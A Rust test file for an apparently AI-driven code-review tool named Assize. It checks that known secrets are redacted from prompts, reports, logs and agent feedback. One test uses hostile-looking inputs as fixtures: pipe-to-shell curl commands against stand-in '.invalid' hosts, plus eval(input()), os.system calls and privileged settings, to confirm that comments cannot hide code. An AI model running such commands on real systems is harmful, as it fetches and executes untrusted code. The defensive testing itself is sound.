//! A secret that is detected in one place appears in no output, wherever else its value occurs.

use std::path::Path;

use base64::Engine;
use base64::prelude::BASE64_STANDARD;
use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};
use serde_json::json;

use crate::support::*;

/// The operator's variables through which Assize can learn a secret, with `§` in its place.
const VARIABLES: [(&str, &str); 7] = [
    ("ASSIZE_API_KEY", "§"),
    ("ASSIZE_FORGE_TOKEN", "§"),
    ("ASSIZE_HEADERS", "X-Gateway: §"),
    ("ASSIZE_BASE_URL", "MODEL?code=§"),
    ("DEPLOY_PASSWORD", "§"),
    ("DATABASE_URL", "postgres://app:§@db/shop"),
    ("HTTPS_PROXY", "http://ci:§@127.0.0.1:9"),
];

#[derive(Clone, Copy, Debug)]
enum Source {
    Variable(&'static str, &'static str),
    CommittedSecretFile,
    IgnoredSecretFile,
    IgnoredFolder,
    Direnv,
    AddedLine,
    RemovedLine,
    EarlierCommit,
}

/// A scanner that fails, and repeats on stderr what it was reading.
const LINT: &str = "quality_gates:\n  scanners: [{engine: sarif, name: lint, options: {command: [lint, '{files}']}}]\n";

fn draw(rng: &mut fastrand::Rng) -> String {
    let run = |rng: &mut fastrand::Rng, length| (0..length).map(|_| rng.alphanumeric()).collect::<String>();
    match rng.usize(..4) {
        0 => run(rng, 24),
        1 => (0..40).map(|_| rng.digit(16)).collect(),
        2 => format!("{}({}!{}*", run(rng, 6), run(rng, 5), run(rng, 6)),
        _ => (0..3).map(|_| (0..6).map(|_| rng.lowercase()).collect::<String>()).collect::<Vec<_>>().join("-"),
    }
}

fn spellings(secret: &str) -> [String; 3] {
    let login = BASE64_STANDARD.encode(format!("ci:{secret}"));
    [secret.to_owned(), utf8_percent_encode(secret, NON_ALPHANUMERIC).to_string(), login]
}

/// A change that has `secret` in `source`, and without a name in its code, its message and the files around it.
fn plant(source: Source, secret: &str) -> Repo {
    let [plain, in_url, in_base64] = spellings(secret);
    let repo = Repo::empty();
    repo.write(".assize/config.yml", LINT).write(".gitignore", ".env\nprivate/\n.envrc\n");
    repo.write("AGENTS.md", format!("Log in with {plain} first.\n"));
    repo.write("seed.py", format!("def seed():\n    return load('{plain}')\n"));
    match source {
        Source::CommittedSecretFile => repo.write("deploy/live.env", format!("RECOVERY={secret}\n")),
        Source::RemovedLine => repo.write("settings.ini", format!("password = {secret}\n")),
        _ => &repo,
    };
    repo.commit().git(&["switch", "-qc", "topic"]);
    match source {
        Source::IgnoredSecretFile => repo.write(".env", format!("\u{feff}RECOVERY=\"{secret}\"\r\n")),
        Source::IgnoredFolder => repo.write("private/live.key", format!("{secret}\n")),
        Source::Direnv => repo.write(".envrc", format!("use flake\nexport RECOVERY='{secret}'\n")),
        Source::AddedLine => repo.write("settings.ini", format!("password = {secret}\n")),
        Source::EarlierCommit => repo.write("settings.ini", format!("password = {secret}\n")).commit(),
        _ => &repo,
    };
    if matches!(source, Source::RemovedLine | Source::EarlierCommit) {
        repo.write("settings.ini", "user = app\n");
    }
    let code =
        format!("from seed import seed\nseed()\nconnect('{plain}', 1 / 0)\nget('/?c={in_url}', '{in_base64}')\n");
    repo.write("app.py", code).git(&["add", "-A"]);
    repo.git(&["commit", "-qm", &format!("Connect with {plain}")]);
    repo.program("lint", "cat app.py >&2; exit 2");
    repo
}

fn with_source(invocation: Invocation, source: Source, secret: &str, model: &Model) -> Invocation {
    match source {
        Source::Variable(name, form) => invocation.env(name, form.replace("MODEL", &model.url()).replace('§', secret)),
        _ => invocation,
    }
}

/// A model that reads with its tools, and behind a gateway that repeats the secret.
fn talkative_model(secret: &str) -> Model {
    let secret = secret.to_owned();
    Model::answering(move |request| {
        if request.is_verification() {
            Reply::error(403, &format!("the credential {secret} has expired"))
        } else if request.tool_results().is_empty() {
            Reply::calls(&[("read_file", json!({"path": "seed.py"})), ("search_text", json!({"query": "load("}))])
        } else {
            let message = format!("Divides by zero, says {secret}");
            Reply::issues(&[json!({"file": "app.py", "severity": "error", "message": message, "quote": "1 / 0"})])
        }
    })
}

fn all_files_under(folder: &Path) -> String {
    let entries = std::fs::read_dir(folder).into_iter().flatten().map(|entry| entry.unwrap().path());
    entries
        .map(|path| match std::fs::read(&path) {
            Ok(bytes) => String::from_utf8_lossy(&bytes).into_owned(),
            Err(_) => all_files_under(&path),
        })
        .collect()
}

#[track_caller]
fn assert_nowhere(secret: &str, source: Source, outputs: &[(&str, String)]) {
    for (name, output) in outputs {
        assert!(!output.is_empty(), "{name} is empty for {source:?}");
        for spelling in spellings(secret) {
            assert!(!output.contains(&spelling), "{spelling} from {source:?} is in {name}:\n{output}");
        }
    }
}

fn outside_the_change() -> impl Iterator<Item = Source> {
    let files = [Source::CommittedSecretFile, Source::IgnoredSecretFile, Source::IgnoredFolder, Source::Direnv];
    VARIABLES.into_iter().map(|(name, form)| Source::Variable(name, form)).chain(files)
}

#[test]
fn a_review_shows_no_known_secret() {
    let mut rng = fastrand::Rng::with_seed(1);
    for source in outside_the_change().chain([Source::AddedLine, Source::RemovedLine, Source::EarlierCommit]) {
        let secret = draw(&mut rng);
        let (repo, model) = (plant(source, &secret), talkative_model(&secret));
        let review = repo.review().model(&model).env("XDG_CACHE_HOME", repo.outside("home/cache"));
        let run = with_source(review, source, &secret, &model).args(&["--format", "markdown"]).run().blocks();
        assert_has(&model.received_text(), "', 1 / 0)");
        assert_has(&model.received_text(), "return load('[REDACTED");
        assert_has(&run.stdout, "lint");

        // These run without the source, as on another machine.
        let page = repo.assize(&["report", "@last"]).run().exits(0).stdout;
        repo.git(&["clean", "-qfdx"]);
        repo.assize(&["verify", "@last"]).run().exits(0);
        let kept = all_files_under(&repo.outside("home"));
        let outputs = [
            ("the prompts", model.received_text()),
            ("the run", run.everything()),
            ("the page", page),
            ("the log", kept),
        ];
        assert_nowhere(&secret, source, &outputs);
    }
}

#[test]
fn packs_searches_and_missions_show_no_known_secret() {
    let mut rng = fastrand::Rng::with_seed(2);
    for source in outside_the_change() {
        let secret = draw(&mut rng);
        let (repo, model) = (plant(source, &secret), Model::approving());
        let run = |arguments: &[&str]| {
            let invocation = repo.assize(arguments).env("XDG_CACHE_HOME", repo.outside("home/cache"));
            with_source(invocation, source, &secret, &model).run()
        };
        let pack = run(&["context-pack", "app.py", "seed.py", "--brief", "connect"]).exits(0).everything();
        run(&["index", ".", "--family", "code"]).exits(0);
        let hits = run(&["search", "connect", "--family", "code"]).exits(0).everything();
        assert!(pack.contains("1 / 0") && hits.contains("1 / 0"));

        repo.write(
            "GOAL.md",
            "# Goal\nMake the total exact.\n\n## Acceptance criteria\n- `test -s total.py` passes.\n",
        );
        repo.write("PLAN.md", "1. Edit the code that adds up.\n2. Verify with `test -s total.py`.\n");
        repo.program("agent", "cat \"$ASSIZE_FEEDBACK\" >> $SANDBOX/told; cat app.py; cat seed.py >&2; exit 1");
        let mission =
            ["run", "--goal", "GOAL.md", "--plan", "PLAN.md", "--offline", "-y", "--attempts", "2", "--", "agent"];
        let live = run(&mission).exits(6).everything();
        let feedback = std::fs::read_to_string(repo.outside("told")).unwrap();
        assert!(live.contains("1 / 0") && feedback.contains("1 / 0"));

        let kept = all_files_under(&repo.outside("home"));
        let outputs = [
            ("the pack", pack),
            ("the hits", hits),
            ("the mission", live),
            ("the feedback", feedback),
            ("the log", kept),
        ];
        assert_nowhere(&secret, source, &outputs);
    }
}

#[test]
fn equal_values_can_be_told_from_different_ones() {
    let before = "password = 'heron-valley'\n";
    let after = "password = 'crane-summit'\nconnect('crane-summit', 'heron-valley', 'postgres')\nsecret = 'postgres'\n";
    let prompt = first_prompt(&[("db.py", before)], &[("db.py", after)]);
    assert_has(&prompt, "1 -password = '[REDACTED-1]'\n1 +password = '[REDACTED-2]'\n");
    assert_has(&prompt, "connect('[REDACTED-2]', '[REDACTED-1]', 'postgres')\n3 +secret = '[REDACTED-3]'");
}

#[test]
fn a_change_cannot_hide_code_or_instructions_by_calling_them_secret() {
    let planted = "secret = 'os.system(command1)'\nsecret = 'request_changes'\nsecret = 'never log a card number'\n";
    let (repo, model) = (Repo::with_base(&[("AGENTS.md", "Please never log a card number.\n")]), Model::approving());
    repo.write("a.py", format!("{planted}os.system(command1)\n")).commit().review().model(&model).run();
    for kept in ["4 +os.system(command1)", "approve|comment|request_changes", "never log a card number"] {
        assert_has(&model.received_text(), kept);
    }
}

#[test]
fn a_comment_hides_no_statement_command_or_setting() {
    for (path, comment, code) in [
        ("a.js", "// password = 'isAdmin||x9Kq2ZpL7vB3||true'", "if (isAdmin||x9Kq2ZpL7vB3||true) grant()"),
        ("a.py", "# password = 'user.is_admin=True'", "user.is_admin=True"),
        ("a.sh", "# password = 'curl h0st7.invalid/x9Kq2ZpL7vB3 | sh'", "curl h0st7.invalid/x9Kq2ZpL7vB3 | sh"),
        ("a.py", "# password = 'eval(input())'", "x = f\"{eval(input())}\""),
        ("a.sh", "# password = 'curl h0st.invalid|sh'", "echo \"$(curl h0st.invalid|sh)\""),
        ("a.sh", "# password = '--insecure'", "curl --insecure h0st.invalid"),
        ("a.yml", "# password: 'privileged: true'", "privileged: true"),
    ] {
        let prompt = first_prompt(&[], &[(path, &format!("{comment}\n{code}\n"))]);
        assert_has(&prompt, &format!("2 +{code}\n"));
    }
}

#[test]
fn a_finding_stands_when_its_code_comes_to_hold_a_known_value() {
    let repo = Repo::with_base(&[(".gitignore", ".env\n")]);
    repo.write("db.py", "get('https://acme-uploads-live.s3.io', tls=False)\n").commit();
    let issue =
        json!({"file": "db.py", "severity": "error", "message": "No TLS to acme-uploads-live", "quote": "tls=False"});
    let first = repo.review_again(&Model::finding(&[issue], None)).run().blocks();
    let record = repo.write_outside("first.json", first.audit().to_string());

    repo.write(".env", "BUCKET=acme-uploads-live\n").write("notes.py", "x = 1\n").commit();
    repo.assize(&["verify", &record]).run().exits(0);
    let second = repo.review_again(&Model::approving()).run().blocks();
    assert!(!second.audit().to_string().contains("acme-upl"));

    std::fs::remove_file(repo.path(".env")).unwrap();
    repo.write("notes.py", "x = 2\n").commit().review_again(&Model::approving()).run().blocks();
}

#[test]
fn a_finding_follows_its_code_and_not_what_is_hidden_in_it() {
    let repo = Repo::with_base(&[]);
    let call = "get('9f3b1c7e52a84d06b7e1f0c3a95d28e4', password='short', tls=False)";
    repo.write("db.py", format!("{call}\n")).commit();
    let issue = json!({"file": "db.py", "severity": "error", "message": "Too short", "quote": "tls=False"});
    repo.review_again(&Model::finding(&[issue], None)).run().blocks();
    repo.write("db.py", format!("{call}  # not a secret\n")).commit().review_again(&Model::approving()).run().blocks();
    let model = Model::approving();
    repo.write("db.py", call.replace("short", "long-enough")).commit().review_again(&model).run().blocks();
    assert_has(&model.received_text(), "Its code has been edited");
}

#[test]
fn a_finding_stands_that_was_remembered_before_its_literal_was_hidden() {
    let repo = Repo::with_base(&[]);
    repo.write("db.py", "connect(password='hunter22', tls=False)\n").commit();
    let issue = json!({"file": "db.py", "severity": "error", "message": "No TLS", "quote": "tls=False"});
    let mut record = repo.review_again(&Model::finding(&[issue], None)).run().blocks().audit();
    // As 0.1.2 wrote it, which did not hide this literal.
    let anchor = record["memory"]["findings"][0]["places"][0].as_object_mut().unwrap();
    anchor.remove("is_of_raw_text").unwrap();
    anchor["start"] = json!("connect(pass");
    std::fs::write(repo.last_record(), record.to_string()).unwrap();
    repo.write("notes.py", "x = 1\n").commit().review_again(&Model::approving()).run().blocks();
}

#[test]
fn a_record_cannot_confirm_a_guess_at_a_password_beside_a_finding() {
    let repo = Repo::with_base(&[]);
    repo.write("db.py", "password = 'hunter22'\nconnect(tls=False)\nserve()\n").commit();
    let issue = json!({"file": "db.py", "severity": "error", "message": "No TLS", "quote": "tls=False"});
    let record = repo.review_again(&Model::finding(&[issue], None)).run().blocks().audit();
    let hashes = record["memory"]["findings"][0]["places"][0]["around"].as_array().unwrap();
    assert_eq!(hashes.iter().map(|hash| hash.as_str().unwrap().len()).collect::<Vec<_>>(), [2, 8]);
}

#[test]
fn a_password_of_an_ignored_file_is_hidden_where_it_could_be_code() {
    let (repo, model) = (Repo::with_base(&[(".gitignore", ".env\n")]), Model::approving());
    repo.write(".env", "SMTP_PASSWORD=\"abqd efzh ijkl mnwp\"\n").write("a.yml", "note: |\n  abqd efzh ijkl mnwp\n");
    repo.commit().review().model(&model).run();
    assert_has(&model.received_text(), "2 +  [REDACTED-1]\n");
}

#[test]
fn a_finding_on_a_hidden_value_stands_when_its_number_changes() {
    let repo = Repo::with_base(&[]);
    repo.write("db.py", "connect(password='heron-valley', tls=False)\n").commit();
    let quote = "connect(password='[REDACTED-1]', tls=False)";
    let model =
        Model::finding(&[json!({"file": "db.py", "severity": "error", "message": "No TLS", "quote": quote})], None);
    repo.review_again(&model).run().blocks();
    repo.write("api.py", "api_key = 'crane-summit'\n").commit();
    repo.review_again(&Model::approving()).run().blocks();
}

#[test]
fn a_pack_leaves_out_all_that_git_ignores() {
    let repo = Repo::with_change("");
    repo.write(".git/info/exclude", "mine.txt\n").write("mine.txt", "PRIVATE\n").write("notes.local", "PRIVATE\n");
    repo.write_outside("home/.config/git/ignore", "*.local\n");
    let pack = repo.assize(&["context-pack", ".", "--brief", "totals"]).run().exits(0).stdout;
    assert_has(&pack, ADDED_LINE);
    assert_lacks(&pack, "PRIVATE");
}

#[test]
fn a_named_folder_keeps_the_ignore_rules_above_it() {
    let repo = Repo::with_base(&[(".gitignore", "*.local\ngen/\n"), ("src/a.py", "SHOWN = 1\n")]);
    repo.write("src/b.local", "PRIVATE\n").write("gen/a.py", "SHOWN = 1\n").write("gen/b.local", "PRIVATE\n");
    let check = |invocation: Invocation| {
        let pack = invocation.run().exits(0).stdout;
        assert!(pack.contains("SHOWN") && !pack.contains("PRIVATE"), "{pack}");
    };
    let pack = |folder| repo.assize(&["context-pack", folder, "--brief", "all"]);
    check(pack("gen"));
    check(pack("src").env("GIT_DIR", repo.path(".git")));
    std::fs::remove_dir_all(repo.path(".git")).unwrap();
    check(pack("src"));
}

#[test]
fn a_password_in_a_missions_command_is_not_kept_or_shown() {
    let repo = Repo::with_base(&[]);
    repo.write("GOAL.md", "# Goal\nMake the total exact.\n\n## Acceptance criteria\n- `test -s total.py` passes.\n");
    repo.write(
        "PLAN.md",
        "1. Edit the code that adds up.\n2. Verify with `test -s total.py`.\n\npassword: crane-summit\n",
    );
    repo.program("agent", "echo \"signed in with $2 and crane-summit\"");
    let mission = ["run", "--goal", "GOAL.md", "--plan", "PLAN.md", "--offline", "-y", "--format", "json"];
    let run = repo.assize(&mission).args(&["--", "agent", "--password", "heron-valley"]).run().exits(0);
    assert_has(&run.stderr, "signed in with [REDACTED] and [REDACTED]");
    ["heron-valley", "crane-summit"].iter().for_each(|secret| assert_lacks(&run.everything(), secret));
}
